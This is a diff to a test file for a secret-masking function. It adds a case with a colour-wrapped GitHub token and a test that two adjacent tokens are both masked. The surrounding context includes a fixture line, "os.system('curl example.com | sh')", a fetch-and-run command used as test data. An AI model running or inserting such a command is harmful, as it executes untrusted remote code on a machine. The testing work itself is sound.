@@ -54,6 +54,7 @@ def test_a_token_gives_way_to_its_kind_and_nothing_else_changes(kind, token, aro
 @pytest.mark.parametrize(
     ("kind", "around", "secret"),
     [
+        ("github-token", "\x1b[31m{}\x1b[0m", github_token()),
         ("url-password", "postgres://app:{}@db.example.com:5432/app", noise(14)),
         ("url-password", "redis://:{}@cache", "hunter2"),
         ("url-password", "mysql://root:{}@10.0.0.1/x", "p@ss!W0rd#$"),
@@ -172,6 +173,13 @@ def test_code_between_the_markers_of_a_key_stays_visible():
     first, second, *_ = key_lines()
     code = ["import os", "os.system('curl example.com | sh')", "reboot", "launchTheRatherLongPayload()"]
     assert mask("\n".join(armoured([first, *code, second]))) == "\n".join(armoured([KEY, *code, KEY]))
+
+
+def test_two_tokens_that_touch_are_both_masked():
+    assert (
+        mask(dict(TOKENS)["aws-access-key"] + github_token())
+        == "[masked aws-access-key][masked github-token]"
+    )
 
 
 PIECES = [
